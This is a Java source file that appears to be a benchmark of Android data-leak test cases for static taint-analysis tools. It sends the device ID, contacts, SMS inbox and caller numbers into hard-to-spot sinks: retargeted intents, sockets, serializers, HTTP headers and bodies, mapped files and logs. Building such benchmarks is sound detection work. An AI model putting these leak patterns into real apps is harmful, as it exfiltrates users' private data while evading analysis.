package harder;

import static harder.Device.activity;
import static harder.Device.phone;

import android.app.*;
import android.content.*;
import android.database.Cursor;
import android.database.sqlite.*;
import android.net.Uri;
import android.os.*;
import android.provider.*;
import android.telephony.TelephonyManager;
import android.util.*;
import android.view.*;
import java.io.*;
import java.net.*;
import java.nio.channels.*;
import java.util.*;

/** Sources and sinks that are easy to overlook. A class named LeakInto* ends in another sink than the log. */
public class Exits {
    public static class LeakIntoIntentAsSerializable {
        static class P implements Serializable {
            String s;
        }
        static void run() throws Exception {
            P p = new P();
            p.s = phone.getDeviceId();
            activity.sendBroadcast(new Intent("o.X").putExtra("p", p));
        }
    }

    public static class LeakIntoIntentAsParcelable {
        static class P implements Parcelable {
            String s;
            public int describeContents() {
                return 0;
            }
            public void writeToParcel(Parcel d, int f) {
                d.writeString(s);
            }
        }
        static void run() throws Exception {
            P p = new P();
            p.s = phone.getDeviceId();
            activity.sendBroadcast(new Intent("o.X").putExtra("p", p));
        }
    }

    public static class LeakIntoIntentRetargetedByAlias {
        public static class Target extends Activity {}
        static void run() throws Exception {
            Intent a = new Intent(activity, Target.class).putExtra("k", phone.getDeviceId());
            Intent b = activity.isFinishing()?a:new Intent();
            b.setClassName("o", "o.P");
            activity.startActivity(a);
        }
    }

    public static class LeakIntoIntentRetargetedInList {
        public static class Target extends Activity {}
        static void run() throws Exception {
            Intent a = new Intent(activity, Target.class).putExtra("k", phone.getDeviceId());
            List<Intent> l = new ArrayList<>();
            l.add(a);
            l.get(0).setClassName("o", "o.P");
            activity.startActivity(a);
        }
    }

    public static class LeakIntoIntentFilledIn {
        public static class Target extends Activity {
            protected void onStart() {}
        }
        static void run() throws Exception {
            Intent i = new Intent(activity, Target.class).putExtra("k", phone.getDeviceId());
            i.fillIn(new Intent().setClassName("o", "o.P"), Intent.FILL_IN_COMPONENT);
            activity.startActivity(i);
        }
    }

    public static class LeakIntoObjectStream {
        static class P implements Serializable {
            String s;
        }
        static void run() throws Exception {
            P p = new P();
            p.s = phone.getDeviceId();
            new ObjectOutputStream(new Socket("a", 1).getOutputStream()).writeObject(p);
        }
    }

    public static class LeakIntoJsonWriter {
        static void run() throws Exception {
            new JsonWriter(new OutputStreamWriter(new Socket("a", 1).getOutputStream())).value(phone.getDeviceId());
        }
    }

    public static class LeakIntoXmlSerializer {
        static void run() throws Exception {
            org.xmlpull.v1.XmlSerializer x = Xml.newSerializer();
            x.setOutput(new Socket("a", 1).getOutputStream(), "a");
            x.text(phone.getDeviceId());
        }
    }

    public static class LeakIntoCompressedPicture {
        static void run() throws Exception {
            android.graphics.BitmapFactory.decodeByteArray(phone.getDeviceId().getBytes(), 0, 1).compress(null, 1, new Socket("a", 1).getOutputStream());
        }
    }

    public static class LeakIntoMappedFile {
        static void run() throws Exception {
            new RandomAccessFile("mm", "rw").getChannel().map(FileChannel.MapMode.READ_WRITE, 0, 9).put(phone.getDeviceId().getBytes());
        }
    }

    public static class LeakIntoBoundStatement {
        static void run() throws Exception {
            SQLiteDatabase.create(null).compileStatement("a").bindAllArgsAsStrings(new String[] {phone.getDeviceId()});
        }
    }

    public static class LeakIntoRequestHeader {
        static void run() throws Exception {
            new okhttp3.OkHttpClient().newCall(new okhttp3.Request.Builder().header("a", phone.getDeviceId()).build());
        }
    }

    public static class LeakIntoRequestBody {
        static void run() throws Exception {
            new okhttp3.OkHttpClient().newCall(new okhttp3.Request.Builder().post(okhttp3.RequestBody.create(phone.getDeviceId())).build());
        }
    }

    public static class LeakManagedQuery {
        static void run() throws Exception {
            Log.i("LeakManagedQuery", "" + activity.managedQuery(ContactsContract.Contacts.CONTENT_URI, null, null, null, null).getString(0));
        }
    }

    public static class LeakCursorLoader {
        static void run() throws Exception {
            activity.getLoaderManager().initLoader(0, null, new LoaderManager.LoaderCallbacks<Cursor>() {
                public Loader<Cursor> onCreateLoader(int i, Bundle b) {
                    return new CursorLoader(activity, ContactsContract.Contacts.CONTENT_URI, null, null, null, null);
                }
                public void onLoadFinished(Loader<Cursor> l, Cursor c) {
                    Log.i("LeakCursorLoader", "" + c.getString(0));
                }
                public void onLoaderReset(Loader<Cursor> l) {}
            });
        }
    }

    public static class LeakAsyncQuery {
        static void run() throws Exception {
            new AsyncQueryHandler(activity.getContentResolver()) {
                protected void onQueryComplete(int t, Object k, Cursor c) {
                    Log.i("LeakAsyncQuery", "" + c.getString(0));
                }
            }.startQuery(0, null, Uri.parse("content://sms"), null, null, null, null);
        }
    }

    public static class LeakConcatenatedUri {
        static void run() throws Exception {
            Log.i("LeakConcatenatedUri", "" + activity.getContentResolver().query(Uri.parse(new StringBuilder("content://").append("sms").append("/inbox").toString()), null, null, null, null).getString(0));
        }
    }

    public static class LeakCallerExtra {
        public static class Target extends BroadcastReceiver {
            public void onReceive(Context c, Intent i) {
                Log.i("LeakCallerExtra", "" + i.getStringExtra(TelephonyManager.EXTRA_INCOMING_NUMBER));
            }
        }
        static void run() throws Exception {
            ;
        }
    }

    static void run() throws Exception {
        LeakIntoIntentAsSerializable.run();
        LeakIntoIntentAsParcelable.run();
        LeakIntoIntentRetargetedByAlias.run();
        LeakIntoIntentRetargetedInList.run();
        LeakIntoIntentFilledIn.run();
        LeakIntoObjectStream.run();
        LeakIntoJsonWriter.run();
        LeakIntoXmlSerializer.run();
        LeakIntoCompressedPicture.run();
        LeakIntoMappedFile.run();
        LeakIntoBoundStatement.run();
        LeakIntoRequestHeader.run();
        LeakIntoRequestBody.run();
        LeakManagedQuery.run();
        LeakCursorLoader.run();
        LeakAsyncQuery.run();
        LeakConcatenatedUri.run();
        LeakCallerExtra.run();
    }
}
